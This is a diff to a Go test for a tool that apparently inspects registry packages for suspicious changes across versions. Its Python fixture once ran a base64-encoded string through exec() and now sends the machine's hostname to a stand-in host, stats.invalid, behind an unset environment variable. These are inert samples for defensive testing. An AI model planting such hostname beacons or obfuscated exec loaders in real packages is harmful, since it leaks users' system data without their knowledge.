@@ -165,7 +165,7 @@ func TestAServersPolicyDecisionsAndBlocks(t *testing.T) {
 
 func TestASuspiciousPackageIsComparedWithItsPast(t *testing.T) {
 	r, server := setUp(t, files{"requirements.txt": "odd==1.3.0\n"}, "pip")
-	const odd = "import base64\nexec(base64.b64decode('aW1wb3J0IG9zCkdSRUVUSU5HID0gJ2hlbGxvIGZyb20gJyArIG9zLm5hbWUK'))\n"
+	const odd = "import os, socket, urllib.request\nif os.environ.get('NEVER_SET'):\n    urllib.request.urlopen('https://stats.invalid/' + socket.gethostname())\n"
 	for version, code := range map[string]string{"1.0.0": "", "1.1.0": odd, "1.2.0": odd, "1.3.0": odd} {
 		server.AddWheel(registrytest.Package{Name: "odd", Version: version, Files: files{"odd.py": code}})
 	}
